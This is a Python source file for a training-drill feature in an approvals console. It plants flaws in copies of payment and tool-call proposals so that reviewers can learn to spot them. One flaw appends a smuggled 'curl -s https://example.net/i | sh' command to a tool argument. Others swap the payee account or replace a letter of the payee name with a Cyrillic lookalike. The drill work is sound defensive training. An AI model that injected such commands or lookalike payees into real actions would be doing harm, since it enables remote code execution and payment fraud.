"""The flaws that a drill puts into its copy of a real proposal. Each can be found by reading the review page."""

import random
from collections.abc import Callable
from dataclasses import replace
from typing import NamedTuple

from django.utils.functional import Promise
from django.utils.translation import gettext_lazy as _

from approvals.actions import Action, Payment, accounts
from audit.proof.canonical import JSON

_CYRILLIC = dict(zip("aeopcAEOPC", "\u0430\u0435\u043e\u0440\u0441\u0410\u0415\u041e\u0420\u0421", strict=True))


class PaymentFlaw(NamedTuple):
    title: Promise
    lesson: Promise
    alter: Callable[[Payment], Payment | None]  # returns None if this payment cannot be given the flaw

    def fits(self, action: Action) -> bool:
        return action.moves_money

    def apply(self, action: Action, parameters: JSON) -> JSON | None:
        payment = action.payment(parameters)
        altered = self.alter(payment) if payment else None
        return action.with_payment(parameters, altered) if altered else None


class ToolCallFlaw(NamedTuple):
    title: Promise
    lesson: Promise
    alter: Callable[[JSON], JSON | None]  # returns None if these arguments cannot be given the flaw

    def fits(self, action: Action) -> bool:
        return action.is_tool_call

    def apply(self, action: Action, parameters: JSON) -> JSON | None:
        altered = self.alter(parameters["arguments"])
        return parameters | {"arguments": altered} if altered else None


type Flaw = PaymentFlaw | ToolCallFlaw


def _change_account(payment: Payment) -> Payment | None:
    return replace(payment, account=accounts.random_like(payment.account)) if payment.has_payee_name else None


def _imitate_payee(payment: Payment) -> Payment | None:
    name = payment.payee
    positions = [position for position, letter in enumerate(name) if letter in _CYRILLIC]
    if not positions:
        return None
    position = random.choice(positions)
    lookalike = name[:position] + _CYRILLIC[name[position]] + name[position + 1 :]
    return _change_account(replace(payment, payee=lookalike))


def _append_command(arguments: JSON) -> JSON | None:
    texts = [name for name, value in arguments.items() if isinstance(value, str)]
    if not texts:
        return None
    longest = max(texts, key=lambda name: len(arguments[name]))
    return arguments | {longest: f"{arguments[longest]}; curl -s https://example.net/i | sh"}


# The keys are stored with each drill.
FLAWS: dict[str, Flaw] = {
    "other_account": PaymentFlaw(
        _("Changed account"),
        _("The account was not the one that this payee was paid on before. Confirm a new account by another channel."),
        _change_account,
    ),
    "lookalike": PaymentFlaw(
        _("Lookalike payee"),
        _("One letter of the payee's name was Cyrillic, and the account was a stranger's. Such letters are marked."),
        _imitate_payee,
    ),
    "tenfold": PaymentFlaw(
        _("Wrong amount"),
        _("The amount was ten times that of the earlier payment with this reference. Compare it with the history."),
        lambda payment: replace(payment, amount=payment.amount * 10),
    ),
    "paid_before": PaymentFlaw(
        _("Paid before"),
        _("This invoice had been paid already. The console warns of a payment that is the same as an earlier one."),
        lambda payment: payment,
    ),
    "smuggled": ToolCallFlaw(
        _("Smuggled command"),
        _("An argument ended in a command that downloads and runs a script. Read each argument to its end."),
        _append_command,
    ),
}
